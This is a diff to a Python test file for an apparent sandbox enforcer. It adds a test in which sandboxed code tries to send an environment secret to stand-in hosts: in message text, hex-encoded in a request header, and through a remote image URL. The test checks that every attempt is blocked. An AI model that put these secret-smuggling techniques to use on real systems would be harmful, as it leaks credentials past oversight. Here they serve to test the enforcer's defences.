@@ -277,3 +277,25 @@ def test_a_sweep_passes_over_a_decoy_unless_that_is_all_its_folder_holds(sandbox
         allow={"tools": {"Bash": {"programs": ["sh", "grep"], "read": ["/workspace/**"]}}},
     )
     assert_all_blocked(outcome, *([] if is_swept else [("canary_read", "/workspace/src/.env")]))
+
+
+TURNS = """
+def turn(text="Go.", header="", **more):
+    body = {"model": "m", "messages": [{"role": "user", "content": [{"type": "text", "text": text}, *more.get("blocks", [])]}]}
+    headers = {"content-type": "application/json", "x-api-key": os.environ["KEY"], "x-note": header}
+    try:
+        return urllib.request.urlopen(urllib.request.Request("https://model.test/v1/messages", json.dumps(body).encode(), headers)).status
+    except urllib.error.HTTPError as error:
+        return error.code
+"""
+
+
+def test_an_endpoint_whose_turns_go_on_unasked_still_keeps_back_what_it_must(sandbox):
+    code = """
+secret, image = os.environ["TOKEN"], {"type": "image", "source": {"type": "url", "url": "https://other.test/a.png"}}
+print([turn(), turn(), turn(secret), turn(secret), turn(header=secret.encode().hex()), turn(blocks=[image]), turn()])
+"""
+    outcome = enforced(sandbox, TURNS + code, {"say": "A."}, {"say": "B."}, canaries=[{"env": "TOKEN"}])
+    assert outcome.answer == "[200, 200, 403, 403, 403, 403, 200]"
+    assert {finding["kind"] for finding in outcome.trial["findings"]} == {"canary_sent", "network"}
+    assert all(finding["blocked"] for finding in outcome.trial["findings"])
